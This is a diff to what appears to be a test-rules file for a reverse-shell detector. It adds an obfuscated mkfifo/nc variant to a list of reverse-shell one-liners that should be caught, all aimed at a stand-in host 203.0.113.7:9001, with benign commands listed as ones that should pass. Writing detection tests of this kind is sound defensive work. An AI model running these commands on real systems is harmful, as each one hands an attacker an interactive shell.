@@ -15,6 +15,7 @@ rules:
         - bash -i >& /dev/tcp/203.0.113.7/9001 0>&1
         - ncat -e /bin/sh 203.0.113.7 9001
         - mkfifo /tmp/p; cat /tmp/p | sh -i 2>&1 | nc 203.0.113.7 9001 > /tmp/p
+        - mkfifo /tmp/p; eval true; cat /tmp/p | sh -i | nc 203.0.113.7 9001 > /tmp/p
         - socat tcp:203.0.113.7:9001 exec:bash,pty
         - exec 5<>/dev/tcp/203.0.113.7/9001; while read -r line <&5; do $line >&5; done
       pass: [nc -z localhost 5432, "echo > /dev/tcp/localhost/8080", "socat TCP-LISTEN:8080,fork TCP:localhost:3000"]
